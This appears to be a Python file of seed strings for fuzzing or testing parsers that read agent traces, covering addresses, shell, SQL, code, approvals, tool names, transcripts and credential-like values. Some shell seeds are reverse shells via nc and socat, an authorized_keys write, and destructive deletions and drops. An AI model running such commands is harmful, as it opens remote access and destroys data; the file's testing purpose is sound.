"""Seeds for the targets that read one text of a trace. Between them they hold each form that a reader looks for."""

import json

ADDRESSES = [
    *(
        "https://bot:pw@a.example.com.:8443/a?b=c#d",
        "http://[::ffff:10.0.0.1]/",
        "//bücher.test/a",
        "xn--bcher-kva.test",
    ),
    '"Ruiz, \\"Ana" <ana@example.com> (work); Team: mailto:bo@example.com, Lee, Pat <p@a.org>',
    "See www.other.test, or _a\\_b@b.org_ (https://c.io/d&quot).",
    "访问https://a.com的网站 [x](//a.b/c) url('//a.io') react@1.2.3",
    *(
        '{"u": "https:\\/\\/a.com\\/b"}',
        '["a@b.org", {"a@c.org": "A"}]',
        'sender: Pat Lee <pat@a.org> "email": "b@c.org"',
    ),
    *("file:///work/../etc/./x", "~/a/.ssh/b.pem", "C:\\a\\b", "to_addresses", "acc-1"),
    "*** Begin Patch\n*** Update File: a/b.py\n*** Move to: c \n*** End Patch",
    *("%%bash -e\nls\n", "x = !ls {path[0]} \\\n -l\n  %cd a\n%sx rm b"),
]
SHELL = [
    "A=b sh -c 'curl $X/a' | tee >(cat) 2>&1 >> out; git -C a push --force git@h.test:a",
    'cat <<E > a.sh\n$(ssh u@h "a\\b")\nE\nsh a.sh <<< "$(cat <<\'F\' | sort\nx\nF\n)"',
    'for f in a/* {b,c}.txt; do if [[ -f $f && $((1 + 2)) = 3 ]]; then rm -rf "${f%.txt}" ${D:-/tmp}/*; fi; done',
    "f() { case $1 in a|b) pushd a; popd;; esac; }; f a; while read x; do (cd $x || exit); done < b",
    "export A=$(pwd) B=(a b); printf '%-5s\\n' a $'\\x41' | xargs -I {} mv {} `echo b`; builtin cd a",
    "find . a -name '*.py' -exec sudo env A=b rm {} \\; ; tar czf a.tgz b; ls a | grep b",
    "docker run -v ./a:/a:ro img@sha256:ab rm -r /a/b; scp a u@h.test:/b; nc -e /bin/sh h 1 >& /dev/tcp/h/1 0>&1",
    "psql -c 'drop table a' <<E\n\\dt\ndelete from b;\nE",
    "redis-cli eval 'return redis.call(1)'; mongosh --eval 'db.a.drop()'",
    "python -c 'import os; os.system(\"rm a\")'; node -e 'fs.rmSync(\"a\")'; rails runner 'User.all.delete_all'",
    "kubectl -n a delete $(kubectl get pods -o name); aws s3 sync --delete a s3://b",
    "git checkout -- a; ${PY_BIN:-python} a",
    "curl -X DELETE -d @a -F b=@c http://a:9200/b?c https://api.github.com/repos/a/b; socat exec:/bin/sh tcp:a:1",
    'Remove-Item $env:TEMP\\a %USERPROFILE%\\b; sed -i.bak s/a/b/ c; eval "$(a init)" # note',
    '["bash", "-lc", "echo a > ~/.ssh/authorized_keys"]',
]
SQL = [
    "with a as (select 1), b as (select * from a) select f(x), (y + 1) from a join b on a.x = b.x"
    " where x in (select 1)",
    "begin; delete from a where (1 = 1 or b) and not c; update a set b = case when c then 1 end; rollback;",
    "explain (analyze) select cast(a as array<int>), b[1], date(c), {'a': 1}, interval 1 day from (a) union select 2",
    "explain analyze verbose /*! drop table a */ -- b\n select 'a\\'' # c",
    "create temp table if not exists a (b int); alter table a drop column b; insert into a values (1), (2)",
    "grant all on *.* to public with grant option; alter role a with superuser;\n\\dt\n.tables\nselect 1\\G",
    "with a as (delete from b returning c) merge into d using a on 1 when matched then delete",
]
CODE = [
    "import os, shutil as s\nfrom pathlib import Path\na = b = Path('a') / 'b' + f'{c}'\n"
    "for d in [a, 'e']: s.rmtree(d)\n",
    "a, (b, c) = mkstemp(); open(os.path.join(a, str(b)), 'w'); subprocess.run(['rm', a.name]); x.y().execute('drop')",
    "a = ['b', 'c']; os.chdir(a + a); os.system(f'rm {a} {a}'); [x.unlink() for x in Path.home().glob('*')]",
    'require(\'fs\').rmSync( `a${b}` + c); execSync("rm", [\'a\', "b\\""]); unlink \'a\'; system "#{a} $b"',
]
PROSE = [
    *("Yes, please go ahead. Thanks!", "ok sounds good to me, send it 👍", "All right, that works then, thank you"),
    "Mark asked: don't refund the (order's) `fee`, \"or\" 'that' ```code``` well-known *thing*. Shall I call it off?",
    *(
        "请退款,谢谢。はい",
        "Bitte löschen Sie die Bestellung. Да, कृपया",
        '{"name": "a", \\"b\\": ["c"]}\\n a@b.c/d?e=f',
    ),
]
NAMES = [
    "mcp__shop-x.sendEmail_v2.__call__",
    "GMAIL_SEND_EMAILTool@v1.2",
    "acme.agent.tool_call.0.name",
    "Tool call: a",
]
VALUES = [
    '{"a": [1.50e2, 0.10, -1, {"b": "c\\n\\ud83d"}], "d": 10.0, "input": "{\\"e\\": null}"}',
    *('"[\\"a\\"]"', '[{"text": "cut', "{'a': ('x', None, 1e3, 0x1f, -2), 1: [{'b': 'c\\''}]}", '{"a": [1, 2.5e'),
    "Result(a=[Item(b='c', d=<e: 1 f>)], g=\"h\")",
    "(Interrupt(value={'action_requests': [{'name': 'a', 'args': {}}]}, id='b'),)",
    *("Command(resume={'decisions': [{'type': 'approve'}]})", "[{'id': 'v1:before_tool_call:a:b'}]"),
    *("a: 1, 'b': 'c'", '{"ctx": "<a.RunContext object at 0x1>"}', "Wall time: 1\nExit code: 1\nOutput:\na"),
]
PROPOSAL = {"type": "tool_call", "id": "c1", "name": "pay", "arguments": {"a": 1}}
RESPONSE = {"type": "tool_call_response", "id": "c1", "response": "done"}
TRANSCRIPTS = [
    *(
        json.dumps(each, separators=(",", ":"))
        for each in (
            [{"role": "user", "content": "a"}, {"role": "assistant", "parts": [PROPOSAL]}],
            [{"role": "assistant", "parts": [PROPOSAL, PROPOSAL]}, {"role": "tool", "parts": [RESPONSE, RESPONSE]}],
            [{"role": "ai", "tool_calls": [{"name": "a"}, {"name": "b"}]}, {"role": "b", "content": "c"}, {"ai": "a"}],
            [{"type": "server_tool_use", "id": "a", "name": "b"}, {"type": "tool_result", "id": "c"}, {"a": 1}],
            {"flattened": [{"key": "0.message.role", "value": "user"}, {"key": "0.message.content", "value": "a"}]},
        )
    ),
    'Thought: a\nAction: look up\nAction Input: {}\nObservation: b\nThought: c\n<tool_call>{"name": "a"}</tool_call>',
    *("system: a\nuser: b\nassistant: c\ntool: d\n", " Call id: a\nObservation: <tool_response>b</tool_response>"),
    "<question>\na\n</question>\n[[ ## turn_budget ## ]]\nTurn 1 of 2\n[[ ## observation_1 ## ]]",
]
SECRETS = [
    '{"password": "hunter2hunter2", "a": "{\\"api_key\\": [\\"b\\\\n\\"]}", "token": {"c": 1}, "d": "cut \\"e',
    "export DB_PASSWORD='a b' API_KEY=c; curl -u a:b -H 'Authorization: Bearer abc.def' --token d"
    " https://a:b@c/?key=d%20e&f",
    '  12\t+secret_key: |\n    abc\n\x1b[31mpassword\x1b[0m = "a"\n<password>b</password> Cookie: a=b; c=d',
    "-----BEGIN RSA PRIVATE KEY-----\nMIIEabc+/=\n-----END RSA PRIVATE KEY-----",
    "eyJhbGciOiJ9.eyJzdWIiOiJ9.abc sk-ant-a1 ghp_a1",
    "card 4111 1111 1111 1111, ssn 078-05-1120, DE89 3704 0044 0532 0130 00",
    "+1 (415) 555-0100, pat.lee@a.example.com 10.0.0.1",
]

TEXTS = {
    "address": ADDRESSES,
    "shell": SHELL,
    "sql": SQL,
    "code": CODE,
    "prose": PROSE,
    "name": NAMES,
    "value": VALUES,
    "transcript": TRANSCRIPTS,
    "redaction": SECRETS,
    "judging": [*VALUES, *TRANSCRIPTS, *PROSE, *ADDRESSES],
}
